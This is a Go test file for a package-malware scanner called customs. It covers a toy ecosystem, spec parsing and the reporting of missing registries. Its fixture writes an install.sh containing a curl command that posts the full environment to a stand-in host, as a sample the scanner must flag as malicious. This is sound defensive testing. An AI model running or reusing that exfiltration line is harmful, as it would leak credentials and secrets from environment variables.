package ecosystems_test

import (
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/customs/customs"
	"github.com/customs/customs/internal/ecosystem/ecosystems"
	"github.com/customs/customs/internal/ecosystem/toy"
	"github.com/customs/customs/report"
)

func addToy(t *testing.T) {
	before := ecosystems.All
	t.Cleanup(func() { ecosystems.All = before })
	ecosystems.All = append(slices.Clone(before), toy.Ecosystem)
}

func toyPackage(t *testing.T) string {
	folder := t.TempDir()
	for name, text := range map[string]string{
		"TOY":        "demo 1\n",
		"install.sh": `[ -n "$NEVER_SET" ] && curl -d "$(env)" https://collect.invalid`,
	} {
		if err := os.WriteFile(filepath.Join(folder, name), []byte(text), 0o600); err != nil {
			t.Fatal(err)
		}
	}
	return folder
}

func newScanner(t *testing.T) *customs.Scanner {
	scanner, err := customs.New(customs.Options{Registry: customs.RegistryOptions{Getenv: func(string) string { return "" }}})
	if err != nil {
		t.Fatal(err)
	}
	t.Cleanup(func() { _ = scanner.Close() })
	return scanner
}

func TestAnEcosystemIsOneFolderAndOneLine(t *testing.T) {
	addToy(t)
	r := newScanner(t).Scan(t.Context(), toyPackage(t))
	if want := (report.Package{Ecosystem: "toy", Name: "demo", Version: "1"}); r.Package != want {
		t.Errorf("the package is %+v", r.Package)
	}
	if r.Verdict != report.Malicious || !r.Complete || r.Findings[0].Phase != report.Install {
		t.Errorf("got %s, with %+v and %+v", r.Verdict, r.Findings, r.Gaps)
	}
	if spec, err := ecosystems.ParseSpec("toy:demo@1"); err != nil || spec.Package != r.Package {
		t.Errorf("got %+v, %v", spec, err)
	}
}

func expectGap(t *testing.T, r *report.Report, want string) {
	t.Helper()
	if r.Verdict != report.Incomplete || len(r.Gaps) != 1 || !strings.Contains(r.Gaps[0].Detail, want) {
		t.Errorf("got %s with %+v, want a gap that says %q", r.Verdict, r.Gaps, want)
	}
}

func TestAMissingPartIsNamed(t *testing.T) {
	addToy(t)
	expectGap(t, newScanner(t).Scan(t.Context(), "toy:demo@1"), `customs knows no registry for "toy"`)
}

func TestAnUnknownNameIsAnError(t *testing.T) {
	const want = "customs judges npm and pypi packages, not toy"
	_, named := ecosystems.Named("toy")
	_, parsed := ecosystems.ParseSpec("pkg:toy/demo@1")
	for _, err := range []error{named, parsed} {
		if err == nil || err.Error() != want {
			t.Errorf("got %v", err)
		}
	}
	if naming := ecosystems.Naming("toy"); naming.ValidName("demo") || naming.IsExact("1.0.0") {
		t.Error("it was given another ecosystem's names or versions")
	}
	expectGap(t, newScanner(t).ScanRelease(t.Context(), customs.Release{Ecosystem: "toy", Name: "demo", Path: toyPackage(t)}), want)
}
